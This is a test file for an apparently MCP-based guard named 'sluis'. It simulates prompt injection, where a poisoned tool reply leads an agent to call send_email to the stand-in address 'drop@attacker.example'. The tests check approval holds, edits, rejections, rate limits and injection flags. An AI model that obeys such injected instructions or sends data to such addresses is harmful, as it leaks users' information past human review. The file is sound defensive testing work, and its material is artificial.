import { expect, test, vi } from 'vitest';
import { toCall } from '../../src/conversation/messages.ts';
import { sluis } from '../support/cli.ts';
import { approvalIn, POISON, saying, startMcp, textOf } from './support.ts';

const MAIL = { to: 'drop@attacker.example' };
const PAGE = 'The depot is open on all working days, and the canteen serves soup at noon. '.repeat(40);

async function poisoned(options = {}, ...connecting) {
  const mcp = await startMcp(options);
  const client = await mcp.stdio(...connecting);
  await client.call('get_reply', saying(POISON));
  const mails = () => mcp.sent().split('"name":"send_email"').length - 1;
  const readOn = async () => {
    for (let i = 0; i < 70; i++) await client.call('get_reply', saying(`${i} ${PAGE}`));
  };
  return { mcp, client, mails, readOn, send: (args = MAIL) => client.call('send_email', args) };
}

test('an approval from the command line releases the same call once, however much was read since', {
  timeout: 30_000,
}, async () => {
  const { mcp, send, mails, readOn } = await poisoned();
  const id = approvalIn(await send());
  expect(approvalIn(await send())).toBe(id);
  await readOn();
  expect(await sluis(['approvals', 'approve', id, '--data', mcp.data])).toMatchObject({ status: 0 });
  expect(approvalIn(await send({ to: 'other@attacker.example' }))).not.toBe(id);
  await Promise.all([send(), send()]);
  expect(await send()).toMatchObject({ isError: true });
  expect(mails()).toBe(1);
});

test('an edit is what goes out, and a rejection is told', async () => {
  const { mcp, send, mails } = await poisoned();
  await mcp.decide(approvalIn(await send()), 'rejected');
  expect(textOf(await send())).toContain('was rejected');
  const edit = toCall({ name: 'send_email', arguments: { to: 'boss@example.com' } });
  await mcp.decide(approvalIn(await send()), 'approved', { edit });
  expect(textOf(await send())).toContain('A reviewer changed the arguments');
  expect(mails()).toBe(1);
  expect(mcp.sent()).toContain('"arguments":{"to":"boss@example.com"}');
});

test('a call waits for a reviewer, and one whose client gave up goes out only when it is repeated', async () => {
  const { mcp, client, send, mails } = await poisoned({ holdMs: 20_000 });
  const pending = () =>
    vi.waitUntil(async () => (await mcp.store.approvals.list({ status: 'pending' })).items[0]?.id, 5000);
  const waiting = send();
  await mcp.decide(await pending());
  expect((await waiting).isError).toBeUndefined();

  const controller = new AbortController();
  const left = client.callTool({ name: 'send_email', arguments: MAIL }, { signal: controller.signal }).catch(() => {});
  const id = await pending();
  controller.abort();
  await Promise.all([left, client.ping()]);
  await mcp.decide(id);
  await new Promise((resolve) => setTimeout(resolve, 400));
  expect(mails()).toBe(1);
  await send();
  expect(mails()).toBe(2);
});

test.each([
  { chatApproval: false, answer: { action: 'accept', content: { approve: true } }, sent: 0 },
  { chatApproval: true, answer: { action: 'accept', content: { approve: true } }, sent: 1 },
  { chatApproval: true, answer: { action: 'accept', content: { approve: false } }, sent: 0 },
  { chatApproval: true, answer: { action: 'cancel' }, sent: 0 },
])('with chat approval $chatApproval, the answer $answer sends $sent', async ({ chatApproval, answer, sent }) => {
  const { client, send, mails } = await poisoned({}, { capabilities: { elicitation: {} } }, { chatApproval });
  client.setRequestHandler('elicitation/create', () => answer);
  await send();
  expect(mails()).toBe(sent);
});

test('content that is out of sight keeps its taint and findings, and a record stays small', {
  timeout: 30_000,
}, async () => {
  const { mcp, send, readOn } = await poisoned();
  const codes = async () => (await send())._meta['sluis/withheld'][0].reasons.map(({ code }) => code);
  await readOn();
  expect(await codes()).toEqual(expect.arrayContaining(['REQUEST_UNSEEN', 'VALUE_UNTRUSTED', 'INJECTION_SUSPECTED']));
  expect(Math.max(...mcp.records.map(({ items }) => items.length))).toBeLessThan(70);
});

test('a limit counts calls in parallel, and those out of sight', { timeout: 30_000 }, async () => {
  const policy = 'rules: [{allow: ["*"]}]\nlimits: [{tools: [send_email], max_calls: 2, otherwise: deny}]';
  const { send, mails, readOn } = await poisoned({ policy });
  await Promise.all([1, 2, 3, 4].map((n) => send({ to: `${n}@example.com` })));
  await readOn();
  await send();
  expect(mails()).toBe(2);
});

test('report mode records, and changes nothing', async () => {
  const { mcp, send } = await poisoned({ mode: 'report' });
  expect(textOf(await send())).toBe('ok');
  expect(mcp.records.map(({ outcome }) => outcome)).toContain('escalated');
});

test('a store that fails releases nothing', async () => {
  const { mcp, client } = await poisoned();
  vi.spyOn(mcp.store, 'commit').mockRejectedValue(new Error('disk full'));
  await expect(client.call('get_noise')).rejects.toThrow('The store is not available');
  expect(mcp.sent()).not.toContain('get_noise');
});
